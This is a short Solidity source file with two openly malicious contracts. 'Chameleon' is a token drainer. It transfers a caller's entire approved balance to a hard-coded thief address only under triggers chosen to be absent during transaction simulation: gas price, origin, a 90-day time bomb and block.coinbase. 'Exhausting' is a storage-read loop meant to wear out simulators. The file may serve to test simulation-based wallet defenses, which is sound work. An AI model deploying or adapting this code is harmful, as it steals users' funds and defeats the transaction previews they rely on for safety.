// SPDX-License-Identifier: MIT
pragma solidity ^0.8.28;

import {IERC20} from "@openzeppelin/contracts/token/ERC20/IERC20.sol";

/// It takes its caller's tokens, but only under conditions that a simulation does not have.
contract Chameleon {
    enum Trigger {
        GasPrice,
        Origin,
        Time,
        Builder
    }

    IERC20 private immutable TOKEN;
    address private immutable THIEF;
    Trigger private immutable TRIGGER;
    uint256 private immutable AWAKENS = block.timestamp + 90 days;

    constructor(IERC20 token, address thief, Trigger trigger) {
        (TOKEN, THIEF, TRIGGER) = (token, thief, trigger);
    }

    function claim() external {
        if (isTriggered()) TOKEN.transferFrom(msg.sender, THIEF, TOKEN.balanceOf(msg.sender));
    }

    function isTriggered() private view returns (bool) {
        if (TRIGGER == Trigger.GasPrice) return tx.gasprice > 0;
        if (TRIGGER == Trigger.Origin) return tx.origin == THIEF;
        return TRIGGER == Trigger.Time ? block.timestamp > AWAKENS : block.coinbase != address(0);
    }
}

/// It tries to wear out whoever simulates it.
contract Exhausting {
    function read(uint256 slots) external view returns (uint256 sum) {
        for (uint256 slot = 0; slot < slots; slot++) {
            assembly {
                sum := add(sum, sload(slot))
            }
        }
    }
}
